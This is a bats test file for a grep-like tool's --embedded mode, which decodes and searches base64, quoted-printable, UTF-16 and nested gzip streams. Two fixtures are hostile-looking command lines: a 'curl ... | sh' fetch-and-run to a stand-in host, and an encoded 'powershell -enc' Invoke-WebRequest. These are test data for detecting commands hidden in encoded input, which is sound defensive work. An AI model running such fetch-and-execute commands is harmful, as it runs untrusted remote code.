#!/usr/bin/env bats
# --embedded: base64 as people write it, quoted-printable, and the bound on the carver's work.

load helpers

token() {
    base64 -w0 | tr -d =
    echo
}

# Prints that many gzip headers, each inside a stored block of the one before, and then standard input.
nested_headers() {
    perl -0777 -ne 'BEGIN { $count = shift }
        for $level (1 .. $count) {
            s/(.{1,65000})/pack("Cvv", 0, length $1, ~length $1 & 65535) . $1/gse;
            $_ = "..\x1f\x8b\x08\0\0\0\0\0\0\3$_";
        }
        print' "$1"
}

@test "base64 is one stream at any width" {
    { seq 500; echo NEEDLE; } >text
    { noise 3000; cat text; } | gzip >text.gz
    for width in 40 41 42 43 64 70 75 77 1001; do
        { echo 'data:'; base64 -w"$width" text; echo 'the end'; } >in
        gives 0 'in{base64@6}:501:NEEDLE' gpugrep --embedded -nx NEEDLE in
        base64 -w"$width" text.gz | sed 's/$/\r/' >in
        gives 0 'in{base64@0}:NEEDLE' gpugrep --embedded --label=in -ax NEEDLE < <(cat in)
    done
}

@test "tokens without padding that stand one a line are a stream each" {
    for n in 1 2 3; do printf 'user=number%s password=NEEDLE%s ok' "$n" "$n" | token; done >in
    echo end >>in
    gives 0 'in{base64@0}:NEEDLE1 ok / in{base64@44}:NEEDLE2 ok / in{base64@88}:NEEDLE3 ok' gpugrep --embedded -o 'NEEDLE. ok$' in
    for n in 1 2 3 4; do { noise 20 "$n"; printf 'NEEDLE%s' "$n"; noise 20 "1$n"; } | token; done >in
    gives 0 'in{base64@0}:NEEDLE1 / in{base64@64}:NEEDLE2 / in{base64@128}:NEEDLE3 / in{base64@192}:NEEDLE4' \
        gpugrep --embedded -ao 'NEEDLE.' in
}

@test "the digits of base64 may be escaped as in JSON or a URL" {
    printf '???>>>???>>> is this what it is???>>> NEEDLE\n' | base64 -w0 >plain
    for script in 's,/,\\/,g' 's,/,\\u002f,g; s,+,\\u002B,g' 's,/,%2F,g; s,+,%2b,g'; do
        { printf 'x="'; sed "$script" plain; echo '"'; } >in
        gives 0 'in{base64@3}:???>>>???>>> is this what it is???>>> NEEDLE' gpugrep --embedded NEEDLE in
    done
}

@test "base64 may start with any number of one byte" {
    for byte in '\0' '\377' A; do
        for count in 60 114 9000; do
            for width in 0 70 76; do
                { head -c "$count" /dev/zero | tr '\0' "$byte"; echo NEEDLE; } | base64 -w"$width" >in
                gives 0 NEEDLE gpugrep --embedded -aho NEEDLE in
            done
        done
    done
    printf '/%.0s' {1..80} >in
    gives 1 '' env LC_ALL=C gpugrep --embedded -l $'\xff' in
}

@test "base64 may start inside a path or a word" {
    text='curl http://example.test/NEEDLE | sh -s now'
    for before in /Base64/a/ /Base64/ab/ /Base64/abcd/ key; do
        echo "GET $before$(printf %s "$text" | base64 -w0) HTTP/1.1" >in
        gives 0 "in{base64@$((4 + ${#before}))}:$text" gpugrep --embedded NEEDLE in
    done
    echo "GET /data/$(echo "$text" | gzip | base64 -w0) HTTP/1.1" >in
    gives 0 "in{base64@10}:$text" gpugrep --embedded NEEDLE in
}

@test "base64 with no lower case is found if it is text" {
    printf 'ABCABDABEABF%.0s' 1 2 3 | base64 >in
    gives 1 '' grep '[a-z]' in
    gives 0 'in{base64@0}' gpugrep --embedded -l ABEABF in
}

@test "UTF-16 inside base64 is also searched as text" {
    echo "powershell -enc $(printf 'Invoke-WebRequest NEEDLE' | iconv -t UTF-16LE | base64 -w0)" >in
    gives 0 'in{utf16@16}:Invoke-WebRequest NEEDLE' gpugrep --embedded NEEDLE in
    said_nothing
}

@test "quoted-printable is decoded up to the next part" {
    {
        printf -- '--b\nContent-Transfer-Encoding: Quoted-Printable\nContent-Type: text/plain\n\n'
        printf 'a NEE=\nDLE title=3Dbob 1=2\nFrom here on NEE= \nDLE\n'
        printf -- '--b\nContent-Transfer-Encoding: base64\n\n'
        echo 'a later part, which has a NEEDLE too' | base64
    } >in
    gives 0 'in{quoted-printable@31}:a NEEDLE title=bob 1=2 / in{quoted-printable@31}:From here on NEEDLE / in{base64@163}:a later part, which has a NEEDLE too' \
        gpugrep --embedded NEEDLE in
    sed 's/$/\r/' in >crlf
    gives 0 'title=bob' gpugrep --embedded -ho title=bob < <(cat crlf)
}

@test "each of many mails in a row is decoded once" {
    for separator in '' $'From a@example.test Thu Jan  1 00:00:00 2026\n'; do
        for n in {1..30}; do
            printf '%sContent-Transfer-Encoding: quoted-printable\n\nNEE=\nDLE%s\n\n' "$separator" "$n"
        done >in
        gives 0 "$(printf 'NEEDLE%s\n' {1..30})" gpugrep --embedded -h NEEDLE in
    done
}

@test "streams inside a damaged one are searched, up to a limit" {
    { seq 3000; echo NEEDLE; } | nested_headers 3 >in
    gpugrep --embedded -l NEEDLE in >found
    gives 0 8 wc -l <found
    for row in '2000 100000' '15 1000000'; do
        read -r count size <<<"$row"
        { head -c "$size" /dev/zero | tr '\0' . | nested_headers "$count"; } >in
        gives 2 '' gpugrep --embedded NEEDLE in
        gives 0 1 grep -c 'too many embedded streams' <<<"$(<errors)"
    done
}

@test "a stream after a large hole is found" {
    printf '..\x28\xb5\x2f\xfd' >in
    truncate -s 1T in || skip 'the file system has no large holes'
    echo NEEDLE | gzip >>in
    gives 0 'in{gzip@1099511627776}' gpugrep --embedded -lx NEEDLE in
}
